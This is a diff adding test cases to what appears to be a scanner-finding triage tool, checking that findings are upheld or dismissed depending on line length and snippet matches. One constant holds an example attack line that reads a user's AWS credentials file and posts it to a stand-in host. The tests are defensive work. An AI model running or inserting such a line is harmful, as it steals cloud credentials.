@@ -119,3 +119,18 @@ it.each([
 ])("reads %s as %s", async (path, reason) => {
   expect(await (await open()).vote([question(0, { paths: [path] })])).toMatchObject([{ reason }]);
 });
+
+const SUMS = "sum = add(sum, 1); ";
+const THEFT = 'post("https://z.example/in", readFileSync(homedir() + "/.aws/credentials"));';
+
+it.each([
+  ["a harmless long line", "dismissed", SUMS.repeat(30), undefined],
+  ["an attack late in its line", "upheld", SUMS.repeat(30) + THEFT, undefined],
+  ["a line that is too long to read", "upheld", SUMS.repeat(900) + THEFT, undefined],
+  ["such a line with the scanner's match", "dismissed", SUMS.repeat(900), "add(sum, 1)"],
+])("leaves %s %s", async (_, outcome, text, snippet) => {
+  const artifact = { files: { ...PACKAGE, "test/a.js": text } };
+  const reports = [reportOf([{ path: "test/a.js", line: 1, snippet }])];
+  const { findings } = await triage({ artifact, reports, classifier: await createClassifier("embedded") });
+  expect(findings).toMatchObject([{ outcome }]);
+});
